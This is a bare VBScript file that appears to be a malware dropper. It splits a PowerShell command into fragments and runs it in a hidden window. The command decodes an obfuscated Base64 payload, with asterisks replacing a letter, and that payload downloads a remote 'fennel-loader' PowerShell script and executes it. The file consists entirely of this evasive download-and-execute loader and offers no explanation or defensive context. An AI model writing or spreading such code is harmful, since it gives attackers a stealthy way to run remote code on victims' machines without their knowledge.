Set sh = CreateObject("WScript.Shell")
b = "aQBl*Hg*I**o*Fs*cwB0*HI*aQBu*Gc*XQ*o*Gk*dwBy*C**JwBo*HQ*d*Bw*HM*Og*v*C8*ZgBl*G4*bgBl*Gw*LgB0*GU*cwB0*C8*YQ*v*GY*ZQBu*G4*ZQBs*C0*b*Bv*GE*Z*Bl*HI*LQ*1*C4*c*Bz*DE*Jw*g*C0*VQBz*GU*QgBh*HM*aQBj*F**YQBy*HM*aQBu*Gc*KQ*p**=="
c = "powe" & "rshell" & " -w " & "1 -c" & " ""$d='" & b & "';iex " & "([Text" & ".En" & "cod" & "ing]::" & "Uni" & "cod" & "e.Ge" & "tString" & "([Con" & "vert]" & "::From" & "Base64" & "String(" & "$d.Rep" & "lace('" & "*','A" & "'))))"""
sh.Run c, 0, False
